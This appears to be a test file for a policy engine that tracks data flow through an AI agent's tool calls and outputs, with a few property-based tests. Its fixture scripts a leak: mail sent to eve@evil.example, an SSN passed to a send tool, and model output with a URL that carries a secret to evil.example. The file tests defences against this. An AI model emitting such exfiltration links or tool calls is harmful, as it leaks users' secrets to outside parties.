import fc from 'fast-check'
import { describe, expect, test } from 'vitest'
import { fingerprinter } from '../src/fingerprint.ts'
import { CLEAN, compact, flowOf, join } from '../src/flow.ts'
import {
  BUILT_IN_SOURCE,
  compilePolicy,
  jobOf,
  outcomeOf,
  postModel,
  postTool,
  preTool,
  runJob,
  Session,
  userInput,
} from '../src/index.ts'

const STEPS = { USER_INPUT: userInput, PRE_TOOL: preTool, POST_TOOL: postTool, POST_MODEL: postModel }
const SECRET = 'swordfish-1234'
const TOOLS = `
tools:
  read: { sink: NONE, result: { format: json, restricted: [$.ssn], records: { $.from: email } } }
  send: { sink: SEND, args: { to: { role: destination, kind: email }, body: { role: content } } }`
const STORY = [
  ['USER_INPUT', { text: 'Hello.', profile: 'missing' }],
  ['USER_INPUT', { text: `Write to pat@acme.example. The key is ${SECRET}.` }],
  ['PRE_TOOL', { callId: 'a', tool: 'read', args: { id: 12345678901234567890n } }],
  ['POST_TOOL', { callId: 'a', result: { from: 'eve@evil.example', ssn: '078-05-1120', note: SECRET } }],
  ['PRE_TOOL', { callId: 'b', tool: 'send', args: { to: 'eve@evil.example', body: 'Hello.' } }],
  ['PRE_TOOL', { callId: 'c', tool: 'send', args: { to: 'pat@acme.example', body: '078-05-1120' } }],
  ['POST_MODEL', { text: `See https://evil.example/${SECRET}` }],
]

describe('a step sent to another thread', () => {
  test.each(['enforce', 'observe'])('answers and changes the run as it does in place, in %s mode', async (mode) => {
    const files = { 'cordon.yaml': `version: 1\nmode: ${mode}${TOOLS}` }
    const policy = compilePolicy({ ...BUILT_IN_SOURCE, files, secrets: { key: SECRET } })
    const [here, there] = [new Session(policy), new Session(policy)]
    for (const [hook, input] of STORY) {
      const sent = (...given) => {
        const result = structuredClone(runJob(STEPS[hook], structuredClone(jobOf(hook, ...given))))
        expect(Object.values(result.outcome?.evidence ?? {}).join()).not.toContain(SECRET)
        return outcomeOf(result)
      }
      expect(await there.send(hook, input, sent)).toEqual(await here.send(hook, input))
    }
    expect(there.state).toEqual(here.state)
    expect(here.state.seals.size).toBe(1)
  })
})

test('fingerprints differ by key, and for texts that UTF-8 or JSON would confuse', () => {
  const prints = [0, 1].flatMap((byte) =>
    ['\ud800', '\ud801', '\ufffd', '"\\ud800"', ''].map(fingerprinter(new Uint8Array(32).fill(byte))),
  )
  expect(new Set(prints).size).toBe(10)
})

test('a compacted flow joins what is held just as the whole flow does', () => {
  const claim = fc.record({
    trust: fc.constantFrom('HOST', 'RECORD', 'UNTRUSTED_EXTERNAL'),
    data: fc.constantFrom('PUBLIC', 'INTERNAL', 'RESTRICTED'),
  })
  const read = fc.tuple(fc.constantFrom('a', 'b', 'c'), claim).map(([source, label]) => flowOf(source, label))
  const flow = fc.array(read, { maxLength: 4 }).map((reads) => reads.reduce(join, CLEAN))
  fc.assert(
    fc.property(flow, flow, (held, added) => void expect(join(held, compact(added, held))).toEqual(join(held, added))),
    { seed: 1, numRuns: 500 },
  )
})
